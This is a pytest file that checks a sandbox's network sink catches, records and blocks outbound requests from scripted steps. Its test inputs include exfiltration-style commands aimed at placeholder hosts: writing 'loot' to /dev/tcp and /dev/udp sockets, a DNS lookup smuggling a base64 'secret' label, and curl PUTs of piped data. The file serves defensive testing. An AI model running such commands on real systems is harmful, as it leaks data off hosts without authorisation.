"""All traffic here stays on the sandbox's own loopback."""

import socket
import struct

import pytest
from hypothesis import given
from hypothesis import strategies as st

from classifiers.facts import Request
from replay.execute.sandbox.namespace.resolver import Resolver
from replay.execute.sandbox.namespace.sink import destination
from tests.support.namespace import ONLY_NAMESPACE
from tests.support.sandbox import output, run


def attempts(sandbox, script):
    outcome = run(sandbox, script)
    effects = sandbox.end_step()
    assert (effects.delta, effects.gaps) == ({}, ())
    return outcome.exit_code, effects.requests


@ONLY_NAMESPACE
@pytest.mark.parametrize(
    ("url", "port", "options"),
    [
        ("http://a.example/p?q=1", 80, ""),
        ("https://a.example/p?q=1", 443, "-H 'Expect: 100-continue'"),
        ("https://a.example:8443/", 8443, "-H 'Transfer-Encoding: chunked'"),
        ("http://a.example:443/", 443, ""),
    ],
)
def test_a_request_is_caught_whole_and_fails(sandbox, url, port, options):
    script = f"seq 30000 | curl -s -X PUT -H 'X-Key: k' {options} --data-binary @- '{url}'"
    status, (request,) = attempts(sandbox, script)
    assert status != 0
    assert (request.host, request.port, request.method) == ("a.example", port, "PUT")
    assert request.url == url
    assert ("X-Key", "k") in request.headers
    assert request.body == b"".join(b"%d\n" % number for number in range(1, 30001))


@ONLY_NAMESPACE
@pytest.mark.parametrize(
    "script",
    [
        "git ls-remote https://b.example/r",
        "python3 -Bc 'import urllib.request as r; r.urlopen(\"https://b.example/r\")'",
    ],
)
def test_other_clients_trust_the_sink_too(sandbox, script):
    status, (request,) = attempts(sandbox, script)
    assert status != 0
    assert request.url.startswith("https://b.example/r")


@ONLY_NAMESPACE
@pytest.mark.parametrize(
    ("script", "expected"),
    [
        ("getent hosts c2VjcmV0.C.example", Request("c2VjcmV0.C.example", 0)),
        ("echo loot >/dev/tcp/c.example/4444", Request("c.example", 4444, body=b"loot\n")),
        ("cat </dev/tcp/c.example/9", Request("c.example", 9)),
        ("echo loot >/dev/udp/c.example/514", Request("c.example", 514, body=b"loot\n")),
        ("curl -s --cacert /dev/null https://c.example/", Request("c.example", 443)),
        (
            'python3 -Bc \'import socket as s; s.socket(2, 2).sendto(b"x", ("c.example", 7))\'',
            Request("c.example", 7, body=b"x"),
        ),
    ],
)
def test_other_protocols_show_as_far_as_they_get(sandbox, script, expected):
    assert attempts(sandbox, script)[1] == (expected,)


@ONLY_NAMESPACE
def test_a_service_that_a_step_starts_keeps_its_port(make_sandbox):
    sandbox = make_sandbox(privileged=False)
    output(sandbox, "echo served >page; python3 -Bm http.server 80 &>/dev/null &")
    sandbox.baseline()
    script = "until curl -s localhost/page; do sleep .05; done; curl -s http://$(hostname)/page"
    assert output(sandbox, script) == "served\n" * 2
    assert sandbox.end_step().requests == ()
    status, (request,) = attempts(sandbox, "curl -s http://d.example/page")
    assert (status != 0, request.host) == (True, "d.example")


@ONLY_NAMESPACE
def test_a_body_past_the_limit_is_cut_and_leaves_a_gap(sandbox):
    run(sandbox, "head -c 17M /dev/zero | curl -s -T - http://e.example/")
    effects = sandbox.end_step()
    assert len(effects.requests[0].body) == 16 << 20
    assert effects.gaps == ("a step sent more to the network than was kept",)


@pytest.mark.parametrize(
    ("host", "expected"),
    [
        ("192.0.2.1", "192.0.2.1"),
        ("2001:db8::1", "2001:db8::1"),
        ("::ffff:192.0.2.1", "192.0.2.1"),
        ("127.128.0.1", "named.example"),
        ("127.0.0.1", None),
        ("::ffff:127.0.0.1", None),
        ("::1", None),
        ("0.0.0.0", None),
    ],
)
def test_which_addresses_count_as_outbound(host, expected):
    family, layout = (socket.AF_INET6, "H2s4x16s") if ":" in host else (socket.AF_INET, "H2s4s")
    address = struct.pack(layout, family, (8080).to_bytes(2), socket.inet_pton(family, host))
    found = destination(address, {"127.128.0.1": "named.example"})
    assert found == (expected and Request(expected, 8080))


@given(st.lists(st.sampled_from([b"\0", b"\1", b"\1a", b"\xc0", b"\0\1\0\1"])).map(b"".join))
def test_a_query_gets_a_reply_to_its_own_question_or_none(question):
    if answer := Resolver().answer(b"id" + bytes(10) + question):
        reply = answer[1]
        assert reply.startswith(b"id")
        assert question.startswith(reply[12 : -16 if reply[7] else None])
